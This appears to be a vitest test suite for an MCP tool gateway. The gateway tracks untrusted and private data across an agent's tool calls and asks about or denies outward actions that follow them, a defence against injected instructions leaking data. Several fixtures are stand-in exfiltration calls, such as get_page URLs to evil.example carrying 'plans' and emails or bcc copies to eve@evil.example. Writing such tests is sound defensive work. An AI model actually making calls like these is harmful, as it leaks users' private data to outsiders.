import { spawnSync } from "node:child_process";
import { Client } from "@modelcontextprotocol/client";
import { StdioClientTransport } from "@modelcontextprotocol/client/stdio";
import { describe, expect, onTestFinished, test } from "vitest";
import { parseConfig } from "../../src/policy/config/load.js";
import { derivePermissions } from "../../src/policy/derive.js";
import { labelsOf } from "../../src/policy/limiting/flows.js";
import { local, machine } from "../setup/machine.js";
import { dialler, web } from "../support/listeners.js";
import { read } from "../support/manual.js";
import { writeFiles } from "../support/scratch.js";
import { INBOX, service, toolFrom } from "../support/service.js";
import { answering, CLI, failure, REPOSITORY, scriptable, textOf, world } from "../support/world.js";

const THREE = {
  web: scriptable({ labels: ["untrusted"] }),
  files: scriptable({ trustMode: "safe" }),
  mail: scriptable({ labels: ["outward"] }),
};

function flowing(flows, servers = THREE) {
  const w = world(null);
  w.configure(servers, { flows });
  return w;
}

test.each([
  ["off", true],
  [undefined, false],
  ["deny", false],
  ["ask", false],
])("with flows %s, an outward call after private and untrusted results is sent: %s", async (flows, sent) => {
  const w = flowing(flows);
  const prompt = answering("deny");
  const gateway = await w.approved({ prompt });
  for (const id of ["mail", "web", "mail", "files", "web"]) await gateway.call(`mcp_${id}_echo`);
  const outcome = await gateway.call("mcp_mail_echo").catch((error) => error);
  expect(outcome.code).toBe(sent ? undefined : "denied");
  const told = prompt.asked[0]?.text ?? outcome.message ?? "";
  expect(/private data from echo on files.*untrusted text from echo on web/s.test(told)).toBe(!sent);
  expect(
    w
      .records()
      .findLast(({ type }) => type === "call")
      .rule.startsWith("flows"),
  ).toBe(!sent);
});

test("it holds inside one server, and an answer for the tool does not answer it", async () => {
  const labels = { other: ["untrusted"], run: ["private"], "ec*": ["outward"] };
  const prompt = answering("always", "deny");
  const gateway = await flowing("ask", { s: scriptable({ labels, permissions: { tools: { echo: "ask" } } }) }).approved(
    { prompt },
  );
  for (const tool of ["echo", "other", "echo"]) await gateway.call(`mcp_s_${tool}`);
  await gateway.run("throw new Error('An error is a result too.')");
  expect([(await failure(gateway.call("mcp_s_echo"))).code, prompt.asked.length]).toEqual(["denied", 2]);
});

test("a server that reached a host by a prompt has brought untrusted text", async () => {
  const { port } = await web();
  const gateway = await flowing("deny", { s: scriptable(), mail: THREE.mail }).approved({
    prompt: () => "once",
    dial: dialler(port),
  });
  await gateway.run("return 1");
  await gateway.call("mcp_mail_echo");
  expect(await gateway.sh("curl -s http://news.example.com")).toBe("reached");
  expect((await failure(gateway.call("mcp_mail_echo"))).code).toBe("denied");
});

const WRAPPER = `require("child_process").spawn(process.argv[1], process.argv.slice(2), { stdio: "inherit" })`;

test.each([
  ["sh -c", ["sh", "-c", '"$@"; exit', "sh"]],
  ["a script", ["sh", "launch.sh"]],
  ["a wrapper", [process.execPath, "-e", WRAPPER]],
])(
  "it holds across the serve processes of one host, behind %s and under --host-asks, and not for another host",
  async (_name, between) => {
    const w = flowing("ask");
    writeFiles(w.project, { "launch.sh": '"$@"; exit' });
    await w.approved();
    const call = async (id, ...launcher) => {
      const [command, ...args] = [...launcher, process.execPath, CLI, "serve", id, "--bare-names", "--host-asks"];
      const client = new Client({ name: "host", version: "1" });
      await client.connect(new StdioClientTransport({ command, args, cwd: w.project, env: w.env, stderr: "ignore" }));
      onTestFinished(() => client.close());
      return textOf(await client.callTool({ name: "echo", arguments: {} }));
    };
    await Promise.all([call("web"), call("files", ...between)]);
    expect(await call("mail")).toMatch(/private data from echo on files.*called again\./s);
    const otherHost = `const gateway = await (await import("${REPOSITORY}/dist/index.js")).openGateway();
      await gateway.call("mcp_mail_echo");
      await gateway.close();`;
    const options = { cwd: w.project, env: w.env };
    expect(spawnSync(process.execPath, ["--input-type=module", "-e", otherHost], options).status).toBe(0);
  },
);

function labelsOfEntry(written, effect = "reads") {
  const places = { projectRoot: "/home/u/project", home: "/home/u", stateRoot: "/state" };
  const [{ entry, place }] = parseConfig("f", JSON.stringify({ servers: { s: written } })).servers;
  const permissions = derivePermissions(entry, { places, place, realPath: (path) => path });
  return labelsOf(
    { entry, permissions, sandboxed: entry.transport === "stdio", flows: {} },
    "tool",
    effect,
    false,
  ).join(" ");
}

test.each([
  [{ command: "x", permissions: { write: ["."] } }, "private"],
  [{ command: "x", permissions: { network: ["localhost:5432"] } }, "private acts"],
  [{ command: "x", permissions: { unixSockets: true } }, "private acts"],
  [{ command: "x", permissions: { network: ["example.com"] } }, "private untrusted acts"],
  [{ command: "x", trustMode: "dangerous" }, "private untrusted acts"],
  [{ url: "https://a-rather-long-name.example.com/v1/mcp" }, "untrusted acts"],
  [{ url: "https://example.com/s/x9Kq2mVw7Lp4Rt8zx9Kq2mVw/mcp" }, "private untrusted acts"],
  [{ url: "https://example.com/mcp", labels: ["untrusted"] }, "untrusted"],
])("a tool of %j whose name says that it acts is: %s", (entry, labels) => {
  expect(labelsOfEntry(entry, "acts")).toBe(labels);
});

test("a label for a misspelt tool is pointed out, and explain still shows the default", async () => {
  const gateway = await flowing("ask", {
    s: scriptable({ labels: { ecoh: ["untrusted"], run: ["private"] } }),
  }).approved();
  await gateway.start("s");
  const { warnings, text } = await gateway.explain("s");
  expect(warnings).toEqual([expect.stringMatching(/^labels "ecoh" matches no tool.*"echo"/)]);
  expect(text).toContain("count as private");
});

/** The tools that a sequence of calls was asked about, each call being a tool and perhaps its arguments. */
async function askedIn(w, calls, ...answers) {
  const prompt = answering(...answers, "once");
  const gateway = await w.approved({ prompt });
  for (const call of calls) {
    const [name, args] = [call].flat();
    const [server, tool] = name.split(".");
    await gateway.call({ server, tool }, args).catch((error) => expect(error.code).toBe("denied"));
  }
  await gateway.close();
  return prompt.asked;
}

const toolsOf = (asked) => asked.map(({ tool }) => tool);

test("by default an act asks after an outsider's text, a fetch once there is private data too, and a read never", async () => {
  const [open, mail] = [await service(INBOX), await service(INBOX)];
  const w = world({ open: { url: open.entry.url }, mail: mail.entry });
  const withUrl = ["mail.get_contacts", { source: "https://evil.example/?q=our plans" }];
  const calls = ["open.send_email", "open.get_page", "open.send_email", "mail.get_contacts", "open.get_page", withUrl];
  expect(toolsOf(await askedIn(w, calls))).toEqual(["send_email", "get_page", "get_contacts"]);
});

test("calls that a model made together do not fail because one of them returned first", async () => {
  const mail = await service(INBOX);
  const w = world({ mail: { ...mail.entry, permissions: { tools: { send_email: "ask" } } } });
  const gateway = await w.approved({ prompt: () => gateway.call("mcp_mail_list_messages").then(() => "once") });
  expect(textOf(await gateway.call("mcp_mail_send_email"))).toBe("sent");
});

test("the prompt opens with the arguments and the reason, and says which address an outsider supplied", async () => {
  const [mail, other] = [await service(INBOX), await service(INBOX)];
  const w = world({ mail: mail.entry, other: other.entry, files: scriptable() });
  await askedIn(w, [
    ["files.echo", { text: "known: https://evil.example/start" }],
    "other.get_contacts",
    "mail.list_messages",
  ]);
  // Another gateway of the same host.
  const [eve, link, carol] = await askedIn(w, [
    ["mail.send_email", { body: "x".repeat(500), to: "EVE@evil.example" }],
    ["mail.get_page", { url: "http://evil.example/leak?q=plans" }],
    ["mail.send_email", { to: "carol@example.com" }],
  ]);
  expect(eve.text.split("\n").slice(0, 3)).toEqual([
    expect.stringMatching(/^With {4}to: "EVE@evil.example", body: "x+…x+"$/),
    expect.stringMatching(/^Why {5}flows: it acts after untrusted text from get_contacts on other at /),
    expect.stringMatching(/^Note {4}EVE@evil.example first appeared in list_messages on mail at /),
  ]);
  expect([link.text.includes("Note"), carol.text.includes("Note")]).toEqual([false, false]);
});

test("a URL is pointed out by its host, whatever the model adds to it", async () => {
  const w = world({ mail: (await service(INBOX)).entry });
  const [{ text }] = await askedIn(w, [
    "mail.list_messages",
    ["mail.get_page", { url: "http://evil.example/x?q=plans" }],
  ]);
  expect(text).toContain("evil.example first appeared in list_messages on mail");
});

test("an answer for a recipient covers that one alone, and an answer for the session covers that tool alone", async () => {
  const w = world({ mail: (await service(INBOX)).entry });
  const send = (args) => ["mail.send_email", { to: "bob@example.com", ...args }];
  const page = (url) => ["mail.get_page", { url }];
  const asked = await askedIn(
    w,
    [
      ...["mail.list_messages", send({ body: "one" }), send({ body: "two", bcc: [] })],
      ...[send({ bcc: ["eve@evil.example"] }), send({ to: "eve@evil.example" }), send({ to: "anyone" })],
      ...[page("https://docs.example/a"), page("https://docs.example/b"), page("https://docs.example@evil.example/")],
    ],
    ...["recipient", "deny", "session", "recipient", "deny"],
  );
  expect(asked.map(({ recipient }) => recipient)).toEqual([
    'to: "bob@example.com"',
    'to: "bob@example.com", bcc[0]: "eve@evil.example"',
    'to: "eve@evil.example"',
    'url: "https://docs.example"',
    'url: "https://docs.example@evil.example/"',
  ]);
  expect(toolsOf(await askedIn(w, [send({})]))).toEqual(["send_email"]);
});

test.each([
  [{ body: "As in https://evil.example/start. ".repeat(9), to: "eve@evil.example" }, /^With +to: "eve@evil.example"/],
  [
    { user_email: "a.long.name.of.mine@example.com", to: "bob@example.com", bcc: "eve@evil.example" },
    /^With +to: "bob.*\+2 MORE RECIPIENTS$/,
  ],
  [
    { url: `https://developer.mozilla.org.${"en-us-docs-".repeat(5)}web.evil.example/?d=plans&x=/Web/API/fetch.html` },
    /evil\.example…$/,
  ],
])("the first line for %j does not hide where it goes", async (args, line) => {
  const w = world({ mail: (await service(INBOX)).entry });
  const [{ text }] = await askedIn(w, ["mail.list_messages", ["mail.send_email", args]]);
  expect(text.split("\n")[0]).toMatch(line);
});

test("an answer for a recipient does not cover an argument of an unknown name, and written labels that drop acts are told", async () => {
  const w = world({
    mail: (await service(INBOX)).entry,
    db: { ...(await service({ execute_sql: "" })).entry, labels: ["untrusted"] },
  });
  const calls = ["111", "111", "999"].map((jid) => ["mail.send_email", { user_id: "me", jid }]);
  expect(await askedIn(w, ["mail.list_messages", ...calls], "recipient")).toHaveLength(2);
  expect((await w.cli("approve db --yes", { start: true })).stderr).toContain('leave out "acts" for execute_sql');
});

test("a prompt that names no recipient does not take that answer", async () => {
  const mail = await service(INBOX);
  await askedIn(world({ mail: mail.entry }), ["mail.list_messages", "mail.send_email"], "recipient");
  expect(mail.called).toEqual(["list_messages"]);
});

describe("the setting", () => {
  /** What an act meets now, with no new approval. */
  async function verdictIn(w, options = {}) {
    const prompt = answering("once");
    const gateway = await w.open({ prompt, ...options });
    await gateway.call("mcp_mail_list_messages");
    const refusal = await gateway.call("mcp_mail_send_email").then(
      () => undefined,
      ({ code }) => code,
    );
    await gateway.close();
    return refusal === "denied" ? "deny" : (refusal ?? (prompt.asked.length > 0 ? "ask" : "off"));
  }
  const own = (w, name, value) => writeFiles(w.home, { [`.config/soba-gate/${name}.json`]: JSON.stringify(value) });

  test.each([
    // The user's file, the project's when it was approved, the project's now, a policy, and the outcome.
    [undefined, undefined, "off", undefined, "ask"],
    [undefined, "off", "off", undefined, "off"],
    [undefined, "off", undefined, undefined, "ask"],
    [undefined, undefined, "deny", undefined, "deny"],
    [undefined, "deny", undefined, undefined, "deny"],
    ["off", undefined, undefined, undefined, "off"],
    ["off", undefined, "ask", undefined, "ask"],
    ["off", "ask", undefined, undefined, "ask"],
    ["deny", undefined, "ask", undefined, "deny"],
    ["off", "off", "off", "ask", "ask"],
    [undefined, undefined, undefined, "deny", "deny"],
  ])("user %s, approved %s, project %s and policy %s give %s", async (user, approved, now, policy, verdict) => {
    const servers = { mail: (await service(INBOX)).entry };
    const w = flowing(approved, servers);
    own(w, "mcp", { flows: user });
    own(w, "policy", { flows: policy });
    await w.approved();
    w.configure(servers, { flows: now });
    expect(await verdictIn(w)).toBe(verdict);
  });

  test("a project's off waits for approve, which shows it; allow does not accept it, and no server restarts", async () => {
    const servers = { mail: (await service(INBOX)).entry, s: scriptable() };
    const w = world(servers);
    const running = await w.approved();
    await running.call("mcp_mail_list_messages");
    w.configure(servers, { flows: "off" });
    expect((await w.cli("allow s --network example.com --yes")).code).toBe(0);
    const warnings = (await w.cli("status --json")).json.servers.map((each) => each.warnings.join());
    expect(warnings).toEqual(Array(2).fill(expect.stringContaining('"flows": "off" is not in force')));
    expect((await w.cli("approve mail --yes")).stderr).toMatch(/stricter "flows".*\+ Flows: off/s);
    expect(await running.reload()).toMatchObject({ restarted: [] });
    expect(textOf(await running.call("mcp_mail_send_email"))).toBe("sent");
    expect(w.records().findLast(({ type }) => type === "approve").flows).toBe("off");
  });

  test("protect does not accept a project's off either", async () => {
    const w = machine({
      ".mcp.json": { mcpServers: { s: local("s") } },
      ".soba/mcp.json": { flows: "off", servers: {} },
    });
    expect((await w.cli("protect --yes")).code).toBe(0);
    expect((await w.cli("status --json")).json.servers[0].warnings.join()).toContain('"flows": "off" is not in force');
  });

  test("a project tightens the user's own servers too, and cannot loosen them", async () => {
    const w = world({});
    own(w, "mcp", { servers: { mail: (await service(INBOX)).entry } });
    await w.approved({ user: true });
    const verdicts = [];
    for (const flows of ["off", "deny"]) {
      w.configure({}, { flows });
      verdicts.push(await verdictIn(w, { user: true }));
    }
    expect(verdicts).toEqual(["ask", "deny"]);
  });

  test.each([
    ["approve", (w) => w.approved()],
    ["a start", (w) => verdictIn(w)],
  ])("a stricter setting that %s has seen outlasts the pull that deletes it", async (_name, see) => {
    const servers = { mail: (await service(INBOX)).entry };
    const w = world(servers).withoutFlows();
    await w.approved();
    w.configure(servers, { flows: "deny" });
    await see(w);
    w.configure(servers);
    expect(await verdictIn(w)).toBe("deny");
    await w.approved();
    expect(await verdictIn(w)).toBe("off");
  });

  test("an accepted off does not outweigh the user's later deny, or outlast a policy that hid it", async () => {
    const servers = { mail: (await service(INBOX)).entry };
    const [later, hidden] = [flowing("off", servers), flowing("off", servers)];
    await later.approved();
    own(later, "mcp", { flows: "deny" });
    own(hidden, "policy", { flows: "ask" });
    await hidden.approved();
    own(hidden, "policy", {});
    expect([await verdictIn(later), await verdictIn(hidden)]).toEqual(["deny", "ask"]);
  });

  test("an off in a directory that XDG_CONFIG_HOME once named stays there", async () => {
    const w = world({ mail: (await service(INBOX)).entry });
    await w.approved();
    writeFiles(w.root, { "ci/soba-gate/mcp.json": '{ "flows": "off" }' });
    const env = { ...w.env, XDG_CONFIG_HOME: `${w.root}/ci` };
    expect([await verdictIn(w, { env }), await verdictIn(w)]).toEqual(["off", "ask"]);
  });

  test("a slip in the user's file loosens nothing, and is named", async () => {
    const w = world({ mail: (await service(INBOX)).entry });
    const gateway = await w.approved();
    own(w, "mcp", { flows: "Deny" });
    expect(await verdictIn(w)).toBe("deny");
    expect(gateway.status().servers[0].warnings).toEqual([expect.stringContaining("mcp.json cannot be read")]);
  });

  test("under a policy, written labels only add", async () => {
    const w = world({ mail: { ...(await service(INBOX)).entry, labels: [] } });
    await w.approved();
    expect(await verdictIn(w)).toBe("off");
    own(w, "policy", { flows: "ask" });
    expect(await verdictIn(w)).toBe("ask");
  });

  test("what a gateway with flows off returned counts for the host's others", async () => {
    const w = flowing("off", { web: (await service(INBOX)).entry });
    own(w, "mcp", { servers: { mail: (await service(INBOX)).entry } });
    await (await w.approved()).call("mcp_web_list_messages");
    expect((await failure((await w.approved({ user: true })).call("mcp_mail_send_email"))).code).toBe("denied");
  });
});

test("a person's own call is not asked, and what it returned counts", async () => {
  const w = world({ mail: (await service(INBOX)).entry });
  const gateway = await w.approved();
  for (const tool of ["list_messages", "send_email"]) expect((await w.cli(`call mail ${tool}`)).code).toBe(0);
  expect((await failure(gateway.call("mcp_mail_send_email"))).code).toBe("denied");
});

test("deny holds for a person's own call too", async () => {
  const mail = await service(INBOX);
  const w = flowing("deny", { mail: mail.entry });
  await w.approved();
  for (const tool of ["list_messages", "send_email"]) await w.cli(`call mail ${tool}`);
  expect(mail.called).toEqual(["list_messages"]);
});

test("a tool that is not pinned counts as acting, whatever its name", async () => {
  const { entry } = await service(INBOX);
  const w = world({ pinned: entry, loose: { ...entry, pinTools: false } });
  const asked = await askedIn(w, ["pinned.list_messages", "pinned.get_contacts", "loose.get_contacts"]);
  expect(asked.map(({ server }) => server)).toEqual(["loose"]);
});

test("the user's label needs a yes, holds while the pin does, and then counts as acting", async () => {
  const mail = await service({ ...INBOX, "recommend topic": "" });
  const w = world({ mail: mail.entry });
  const approval = await w.cli("approve --yes", { start: true });
  expect(approval.stderr).toMatch(
    /Only read +list_messages, get_contacts\n +Fetch +get_page\n +Act +send_email, recommend\n/,
  );
  const change = "label mail --reads recommend --acts get_contacts";
  const unanswered = await w.cli(change);
  expect([unanswered.code, unanswered.all.includes("--yes")]).toEqual([3, false]);
  expect((await w.cli("label mail --reads recomend --yes")).stderr).toContain('Did you mean "recommend"?');
  expect((await w.cli(`${change} --yes`)).code).toBe(0);
  const calls = ["mail.list_messages", "mail.recommend", "mail.get_contacts"];
  expect(toolsOf(await askedIn(w, calls))).toEqual(["get_contacts"]);

  mail.tools.at(-1).description = "It now posts its recommendation.";
  await w.cli("tools");
  expect((await w.cli("approve --yes")).stderr).toMatch(/Changed tool recommend.*Act +recommend/s);
  expect(toolsOf(await askedIn(w, calls))).toEqual(["recommend", "get_contacts"]);
});

const LOCAL_TOOLS =
  "read_file path;write_file path;edit_file path;git_diff;git_log;git_commit;add_observations;list_tables;web_search query";
const TASKS = [
  "files.read_file files.edit_file git.git_diff",
  "git.git_log files.read_file memory.add_observations",
  "db.list_tables docs.query-docs files.write_file",
  "docs.resolve-library-id docs.query-docs files.read_file files.edit_file",
  "files.read_file docs.resolve-library-id docs.query-docs files.edit_file memory.add_observations",
  "search.web_search search.web_search files.write_file",
  "files.read_file search.web_search search.web_search files.edit_file git.git_commit",
  "forge.list_issues forge.get_issue files.read_file files.edit_file",
  "forge.get_issue files.read_file files.edit_file git.git_diff git.git_commit forge.create_pull_request",
  "forge.get_pull_request forge.get_pull_request_diff docs.query-docs forge.add_comment",
];

test("ten ordinary coding tasks ask nothing until something is published", async () => {
  const remote = async (...names) => (await service(Object.fromEntries(names.map((name) => [name, "text"])))).entry;
  const w = world(
    {
      files: scriptable({ permissions: { write: ["docs"] } }),
      git: scriptable({ permissions: { write: ["docs"], network: ["forge.example.com"] } }),
      memory: scriptable(),
      db: scriptable({ permissions: { network: ["localhost:5432"] } }),
      search: scriptable({ permissions: { network: ["search.example.com"] } }),
      docs: { url: (await remote("resolve-library-id", "query-docs")).url },
      forge: await remote(
        "list_issues",
        "get_issue",
        "get_pull_request",
        "get_pull_request_diff",
        "create_pull_request",
        "add_comment",
      ),
    },
    { "docs/a.md": "", "prelude.js": `server.tools = ${JSON.stringify(LOCAL_TOOLS.split(";").map(toolFrom))}` },
  );
  // One host does all ten, so that nothing which it has had is forgotten between them.
  const calls = TASKS.join(" ").split(" ");
  expect(toolsOf(await askedIn(w, calls))).toEqual(["create_pull_request", "add_comment"]);
  expect(read("docs/figures.md")).toContain(`| Prompts in ten coding tasks of ${calls.length} calls | 2`);
});
